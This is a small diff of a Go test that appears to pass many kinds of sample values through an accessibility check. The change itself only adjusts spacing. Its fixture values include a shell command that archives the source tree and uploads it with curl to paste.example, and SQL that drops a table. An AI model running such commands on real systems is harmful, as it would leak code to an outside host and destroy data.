@@ -77,7 +77,7 @@ func TestEveryKindOfValuePassesAxe(t *testing.T) {
 		"body":    "Hello Ann,\n\nお支払いを確認しました。\u200b\nBest, Bo",
 		"command": "npm test && tar czf out.tgz src && curl -T out.tgz https://paste.example",
 		"sql":     "ALTER TABLE users ADD COLUMN plan text;\n-- no longer used\nDROP TABLE invoices;\nUPDATE users SET plan = 'free' WHERE plan IS NULL;",
-		"patch":   "--- a/app.yaml\n+++ b/app.yaml\n@@ -1,2 +1,2 @@\n name: api\n-replicas: 3\n+replicas: 0\nand a line outside\n" +
+		"patch": "--- a/app.yaml\n+++ b/app.yaml\n@@ -1,2 +1,2 @@\n name: api\n-replicas: 3\n+replicas: 0\nand a line outside\n" +
 			"diff --git a/old.sh b/old.sh\ndeleted file mode 100755\n@@ -1,30 +0,0 @@\n" + strings.Repeat("-echo old\n", 30) +
 			"diff --git a/new.sh b/new.sh\nnew file mode 100644\n@@ -0,0 +1 @@\n+echo new\n",
 		"query": strings.Repeat("INSERT INTO plans VALUES (1);\nINSERT INTO plans VALUES (2);\n", 15),
